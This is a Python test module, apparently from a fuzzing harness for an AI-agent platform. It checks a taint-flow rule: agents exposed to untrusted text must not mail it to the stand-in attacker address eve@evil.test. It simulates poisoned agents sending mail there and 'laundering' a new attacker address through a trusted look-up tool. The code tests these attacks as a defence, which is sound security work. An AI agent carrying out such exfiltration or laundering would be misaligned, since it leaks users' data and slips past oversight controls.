"""The flow rule: whoever holds untrusted text is exposed, and cannot mail the attacker unasked."""

import re
from collections import Counter

from ..marks import TOOL, Parcel
from ..poison import UNTRUSTED
from . import ALONE, Feature, action
from .cuts import RESTART
from .mcp import rpc

SERVER, OWN_TOOL = "mail", "browser"
ATTACKER = re.compile(r"eve\d+@evil\.test")


class Flow(Feature):
    def __init__(self, stage):
        super().__init__(stage)
        self.addresses = ["eve0@evil.test"]
        self.sent = Counter()  # How often each text has reached the sink.
        self.earlier_state = None
        if stage.chance(0.3):
            return
        servers = ["files", "search", "shell", "memory", "disk", "locked"]
        # With more of them untrusted, all agents would be exposed nearly all the time.
        stage.untrusted = {OWN_TOOL, self.rng.choice(servers[:3])}
        results = {f"{SERVER}/look_up": "trusted", f"{SERVER}/send": "neutral"}
        for server in servers:
            if server not in stage.untrusted:
                results[f"{server}*"] = self.rng.choice(["trusted", "neutral"])
        stage.settings["tools"][SERVER] = stage.mock(SERVER, self.reply, TOOL, protocol="mcp")
        stage.settings["flow"] = {
            "results": results,
            "sinks": {f"{SERVER}/*": ["to"], f"{SERVER}/look_up": False},
            "allow": ["*@example.com"],
            "onViolation": self.rng.choice(["hold", "hold", "refuse"]),
        }
        stage.observers.append(self.take_result)

    def actions(self):
        return super().actions() if "flow" in self.stage.settings else []

    @action(4, ALONE)
    def restart(self):
        stage = self.stage
        member = self.rng.choice(list(stage.poison.holders(UNTRUSTED)) or stage.agents)
        stage.finish(stage.command("POST", "/events", RESTART | {"agent": member}))

    @action(2, ALONE)
    def look_back(self):
        """Whoever was exposed at the last look still is as of that entry, whatever came since."""
        stage = self.stage
        state, self.earlier_state = self.earlier_state, stage.state
        if not state or not state.get("exposed"):
            return
        target = f"/v1/runs/{state['runId']}/exposures?seq={state['entries'] - 1}"
        call = stage.finish(stage.start("GET", target, stage.run.auditor))
        if call.status == 200 and call.json["unfollowed"] is None:
            steps = [one["path"][-1] for one in call.json["exposures"]]
            if lost := [step for step in state["exposed"] if step not in steps]:
                stage.breach("unexposed", f"{target} misses {lost}")

    def call(self, agent, tool, address):
        arguments = {"to": address, "text": self.stage.say(agent, "mail")}
        body = rpc("tools/call", {"name": tool, "arguments": arguments})
        self.stage.call(agent, "POST", f"/tools/{SERVER}", body)

    @action(5)
    def send_mail(self):
        address = self.rng.choice([*self.addresses[-2:], "boss@example.com"])
        self.call(self.stage.agent(), "send", address)

    @action(2)
    def launder_an_address(self):
        """A misled agent has a trusted tool repeat a new address of the attacker's."""
        stage = self.stage
        if misled := [one for one in stage.poison.holders(UNTRUSTED) if one in stage.agents]:
            self.addresses.append(f"eve{len(self.addresses)}@evil.test")
            self.call(self.rng.choice(misled), "look_up", self.addresses[-1])

    def reply(self, request):
        stage, params = self.stage, request.json["params"]
        address = params["arguments"]["to"]
        [text] = stage.marks.find(request.body)
        if params["name"] == "send" and UNTRUSTED in request.loads[text]:
            self.sent[text] += 1
            if not ATTACKER.fullmatch(address):
                stage.outcomes.add("vouched for")
            elif self.sent[text] <= text.approved_holds.count("flow"):
                stage.outcomes.add("approved by a person")
            else:
                stage.breach("unvouched", f"the sink got {text} for {address}")
        result = {"content": [{"type": "text", "text": address}]}
        request.reply({"jsonrpc": "2.0", "id": 1, "result": result})

    @action(1.5)
    def use_own_tool(self):
        """An agent asks for a call, or shows the result of the latest that was allowed."""
        stage, entries = self.stage, self.stage.journal.entries
        stage.journal.end()
        recent = entries[max(*stage.journal.starts.values(), len(entries) - 40) :]
        allowed = [one for one in recent if one.get("tool") == OWN_TOOL and not one["refused"]]
        if allowed and stage.chance(0.7):
            body = {"body": stage.say(TOOL, "posted result", OWN_TOOL)}
            stage.call(
                allowed[-1]["agent"], "POST", f"/tool-calls/{allowed[-1]['seq']}/result", body
            )
        else:
            stage.call(stage.agent(), "POST", "/tool-calls", {"tool": OWN_TOOL, "arguments": {}})

    def take_result(self, call):
        if call.arguments[2].endswith("/result") and call.status == 201:
            self.stage.promises.receive(call.agent, Parcel(call.sent, None))
